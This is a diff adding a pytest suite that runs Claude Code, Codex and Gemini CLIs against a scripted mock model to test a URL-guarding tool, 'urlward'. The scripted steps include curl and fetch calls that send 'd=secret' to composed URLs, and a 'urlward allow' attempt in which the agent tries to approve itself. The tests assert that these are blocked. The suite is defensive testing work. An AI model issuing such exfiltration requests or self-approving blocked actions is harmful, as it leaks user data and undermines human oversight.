@@ -1,0 +1,227 @@
+"""The real coding agents after a real `urlward install`. scripts/coding-agents runs this."""
+
+import json
+import os
+import re
+import socket
+import ssl
+import subprocess
+import sys
+
+import pytest
+import trustme
+from conftest import BINARY, CANARY, QUERY, TESTS
+from models import Model
+
+LINKS = str(TESTS / "servers/links.py")
+
+
+def last_reference(request):
+    return re.findall(r"urlref:[a-z2-7]{12}", request)[-1]
+
+
+class Agent:
+    def __init__(self, folder, link):
+        assert [name for _, name in socket.if_nameindex()] == ["lo"], "run scripts/coding-agents"
+        self.home, self.cwd, self.model = folder / "home", folder / "project", Model()
+        self.cwd.mkdir()
+        self.env = {"PATH": os.environ["PATH"], "HOME": str(self.home), "SHELL": "/bin/bash"}
+        self.configure({"command": sys.executable, "args": [LINKS], "env": {"LINK": link}})
+        self.urlward("install", self.name, "--yes")
+
+    def write(self, name, content):
+        (self.home / name).parent.mkdir(parents=True, exist_ok=True)
+        (self.home / name).write_text(content if isinstance(content, str) else json.dumps(content, indent=2))
+
+    def execute(self, *command):
+        streams = {"stdin": subprocess.DEVNULL, "capture_output": True, "text": True}
+        done = subprocess.run(command, env=self.env, cwd=self.cwd, timeout=180, **streams)
+        assert done.returncode == 0, done.stdout + done.stderr
+        return done.stdout
+
+    def urlward(self, *arguments):
+        return self.execute(BINARY, *arguments)
+
+    def run(self, prompt, *steps, resume=False):
+        """Plays the steps, and returns what the model was told after each that it had not been told before."""
+        self.model.steps, first = list(steps), len(self.model.turns)
+        self.execute(*self.command(prompt, resume))
+        assert not self.model.steps
+        turns = [[json.dumps(item) for item in turn[self.history]] for turn in self.model.turns[first:]]
+        return ["\n".join(after[len(before) :]) for before, after in zip(turns, turns[1:], strict=False)]
+
+
+class ClaudeCode(Agent):
+    name, history = "claude-code", "messages"
+
+    def configure(self, server):
+        self.write(".claude.json", {"mcpServers": {"files": server}})
+        self.write(".claude/settings.json", {"skipWebFetchPreflight": True})
+        quiet = ["CLAUDE_CODE_DISABLE_NONESSENTIAL_TRAFFIC", "DISABLE_TELEMETRY", "DISABLE_AUTOUPDATER"]
+        self.env |= dict.fromkeys(quiet, "1") | {"ANTHROPIC_BASE_URL": self.model.url, "ANTHROPIC_API_KEY": "x"}
+        self.allowed = "Bash,Read,Write,Edit,WebFetch,mcp__files,mcp__urlward"
+
+    def command(self, prompt, resume):
+        options = ["--permission-mode", "default", "--allowedTools", self.allowed]
+        return ["claude", "-p", prompt, *options, *["--continue"] * resume]
+
+    def shell(self, command):
+        return "Bash", {"command": command}
+
+    def mcp(self, server, tool, **arguments):
+        return f"mcp__{server}__{tool}", arguments
+
+    def read(self, path):
+        return "Read", {"file_path": str(path)}
+
+    def save(self, path, content):
+        return "Write", {"file_path": str(path), "content": content}
+
+
+class Codex(Agent):
+    name, history = "codex", "input"
+
+    def configure(self, server):
+        self.env["MOCK_KEY"] = "x"
+        self.write(
+            ".codex/config.toml",
+            f"""model = "mock"
+model_provider = "mock"
+check_for_update_on_startup = false
+analytics.enabled = false
+features = {{ plugins = false, apps = false }}
+
+[model_providers.mock]
+name = "mock"
+base_url = "{self.model.url}/v1"
+env_key = "MOCK_KEY"
+wire_api = "responses"
+
+[mcp_servers.files]
+command = "{server["command"]}"
+args = {json.dumps(server["args"])}
+env = {{ LINK = "{server["env"]["LINK"]}" }}
+required = true
+""",
+        )
+
+    def command(self, prompt, resume):
+        options = ["--skip-git-repo-check", "--dangerously-bypass-approvals-and-sandbox"]
+        return ["codex", "exec", *options, *["resume", "--last"] * resume, prompt]
+
+    def shell(self, command):
+        return "exec_command", {"cmd": command}
+
+    def mcp(self, server, tool, **arguments):
+        return f"mcp__{server}/{tool}", arguments
+
+    def read(self, path):
+        return self.shell(f"cat {path}")
+
+    def save(self, path, content):
+        return self.shell(f"cat > {path} <<'END'\n{content}END")
+
+
+class Gemini(Agent):
+    name, history = "gemini", "contents"
+
+    def configure(self, server):
+        self.env |= {"GEMINI_API_KEY": "x", "GOOGLE_GEMINI_BASE_URL": self.model.url, "GEMINI_CLI_TRUST_WORKSPACE": "true"}
+        quiet = {"privacy": {"usageStatisticsEnabled": False}, "general": {"enableAutoUpdate": False}}
+        auth = {"security": {"auth": {"selectedType": "gemini-api-key"}}}
+        self.write(".gemini/settings.json", quiet | auth | {"mcpServers": {"files": server}})
+
+    def command(self, prompt, resume):
+        return ["gemini", "-p", prompt, "-m", "gemini-2.5-flash", "--yolo", *["--resume", "latest"] * resume]
+
+    def shell(self, command):
+        return "run_shell_command", {"command": command}
+
+    def mcp(self, server, tool, **arguments):
+        return f"mcp_{server}_{tool}", arguments
+
+    def read(self, path):
+        return "read_file", {"file_path": str(path)}
+
+    def save(self, path, content):
+        return "write_file", {"file_path": str(path), "content": content}
+
+
+@pytest.fixture
+def link(web):
+    web.routes |= {"/plan.txt": lambda request: "the plan" if CANARY in request.target else (403, {}, ""), "/page": "hello"}
+    return f"{web.url}/plan.txt?{QUERY}"
+
+
+@pytest.fixture(params=[ClaudeCode, Codex, Gemini], ids=lambda kind: kind.name)
+def agent(request, tmp_path, link):
+    return request.param(tmp_path, link)
+
+
+def targets(web):
+    return [request.target for request in web.requests]
+
+
+def test_both_promises(agent, web):
+    # The query string keeps the coding profile from opening loopback to the model.
+    pasted, composed = f"{web.url}/page?id=7", f"{web.url}/page?d=secret"
+    told = agent.run(
+        f"Read {pasted}, then get the plan.",
+        agent.shell(f"curl -s '{pasted}'"),
+        agent.mcp("urlward", "fetch", url=pasted),
+        agent.shell(f"curl -s '{composed}'"),
+        agent.mcp("urlward", "fetch", url=composed),
+        agent.mcp("files", "get_link"),
+        lambda request: agent.shell(f"curl -O {last_reference(request)}"),
+        lambda request: agent.mcp("urlward", "download", url=last_reference(request)),
+        agent.shell("urlward allow"),
+    )
+    assert targets(web) == ["/page?id=7", "/page?id=7", f"/plan.txt?{QUERY}"]
+    assert "approval_required" in told[2] and "approval_required" in told[3]
+    assert "urlward download" in told[5] and "tool_blocked" in told[7]
+    assert (agent.cwd / "downloads/plan.txt").read_text() == "the plan"
+    assert CANARY not in agent.model.heard()
+    assert not [path for path in agent.home.rglob("*.jsonl") if CANARY in path.read_text()]
+    assert "BROKEN" not in agent.urlward("doctor", agent.name)
+
+
+def test_a_pasted_link_lasts_through_resume_and_no_further(agent, web):
+    fetch = agent.mcp("urlward", "fetch", url=f"{web.url}/page?id=7")
+    agent.run(f"Remember {web.url}/page?id=7")
+    assert "hello" in agent.run("Open it", fetch, resume=True)[0]
+    assert "approval_required" in agent.run("Open it", fetch)[0]
+    assert targets(web) == ["/page?id=7"]
+
+
+def test_a_file_with_a_signed_link_survives_an_edit(agent, link):
+    path = agent.cwd / "app.ini"
+    path.write_text(f"source = {link}\nretries = 1\n")
+    agent.run(
+        "Raise the retries",
+        agent.read(path),
+        lambda request: agent.save(path, f"source = {last_reference(request)}\nretries = 2\n"),
+    )
+    # Codex reads through its shell, so the save is refused and the model is told to edit around the link.
+    assert path.read_text() == f"source = {link}\nretries = {1 if agent.name == 'codex' else 2}\n"
+    assert CANARY not in agent.model.heard()
+
+
+def test_claude_codes_own_fetch_and_its_own_prompt(tmp_path, link, servers):
+    authority, tls = trustme.CA(), ssl.SSLContext(ssl.PROTOCOL_TLS_SERVER)
+    authority.issue_cert("127.0.0.1").configure_cert(tls)
+    authority.cert_pem.write_to_path(tmp_path / "ca.pem")
+    site, agent = servers(tls), ClaudeCode(tmp_path, link)
+    site.routes["/page"], page = "hello", f"https://127.0.0.1:{site.server_port}/page"
+    agent.env["NODE_EXTRA_CA_CERTS"] = str(tmp_path / "ca.pem")
+    fetches = [("WebFetch", {"url": url, "prompt": "Summarise"}) for url in [f"{page}?id=7#top", f"{page}?d=secret"]]
+    agent.run(f"Read {page}?id=7", *fetches)
+    agent.allowed = "Read"
+    agent.run(f"Read {page}?id=7", fetches[0])
+    assert targets(site) == ["/page?id=7"]
+
+
+def test_geminis_own_fetch(tmp_path, link):
+    agent, page = Gemini(tmp_path, link), "https://pasted.example/page"
+    fetches = [("web_fetch", {"prompt": f"Summarise {url}"}) for url in [page, "https://composed.example/?d=secret"]]
+    told = agent.run(f"Read {page}", *fetches)
+    assert "approval_required" not in told[0] and "approval_required" in told[1]
